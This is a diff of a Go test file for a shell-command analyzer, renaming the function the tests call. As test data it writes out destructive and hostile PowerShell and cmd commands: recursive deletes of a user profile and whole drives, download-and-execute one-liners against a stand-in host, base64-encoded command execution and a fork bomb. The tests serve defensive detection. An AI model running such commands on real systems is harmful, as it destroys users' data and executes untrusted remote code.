@@ -3,7 +3,7 @@ package shell
 import "testing"
 
 func TestPowerShellFiles(t *testing.T) {
-	checkFiles(t, ReadWords, []behavior{
+	checkFiles(t, AnalyzePowerShell, []behavior{
 		{line: `Remove-Item -Recurse -Force $env:USERPROFILE\a`, removes: "/home/me/a/..."},
 		{line: `rd /s /q %SystemDrive%\a`, removes: "C:/a/..."},
 		{line: `del D:`, removes: "D:/"},
@@ -19,7 +19,7 @@ func TestPowerShellFiles(t *testing.T) {
 }
 
 func TestPowerShellStartedFromAUnixShell(t *testing.T) {
-	checkFiles(t, Read, []behavior{
+	checkFiles(t, Analyze, []behavior{
 		{line: `pwsh -NoProfile -Command 'Remove-Item -r a'`, removes: "/app/a/..."},
 		{line: `cmd.exe /c del a`, removes: "/app/a"},
 	})
@@ -27,7 +27,7 @@ func TestPowerShellStartedFromAUnixShell(t *testing.T) {
 
 // PowerShell is not parsed, so these cases record what is known to go unseen.
 func TestLimitsOfPowerShell(t *testing.T) {
-	checkFiles(t, ReadWords, []behavior{
+	checkFiles(t, AnalyzePowerShell, []behavior{
 		// A variable is taken for a file of that name.
 		{line: `Remove-Item $target`, removes: "/app/$target"},
 		// Files that come through a pipe are not known.
@@ -36,16 +36,16 @@ func TestLimitsOfPowerShell(t *testing.T) {
 }
 
 func TestPowerShellHazards(t *testing.T) {
-	checkHazards(t, ReadWords, []Hazard{RunsDownload},
+	checkHazards(t, AnalyzePowerShell, []Hazard{RunsDownload},
 		"irm example.test | iex",
 		"IEX (New-Object Net.WebClient).DownloadString('example.test')",
 	)
-	checkHazards(t, ReadWords, []Hazard{RunsDecoded},
+	checkHazards(t, AnalyzePowerShell, []Hazard{RunsDecoded},
 		"powershell -Enc bABzAA==",
 		"iex ([Convert]::FromBase64String($text))",
 	)
-	checkHazards(t, ReadWords, []Hazard{ForkBomb}, "%0 | %0")
-	checkHazards(t, ReadWords, nil,
+	checkHazards(t, AnalyzePowerShell, []Hazard{ForkBomb}, "%0 | %0")
+	checkHazards(t, AnalyzePowerShell, nil,
 		"irm example.test",
 		"[Convert]::FromBase64String($text)",
 	)
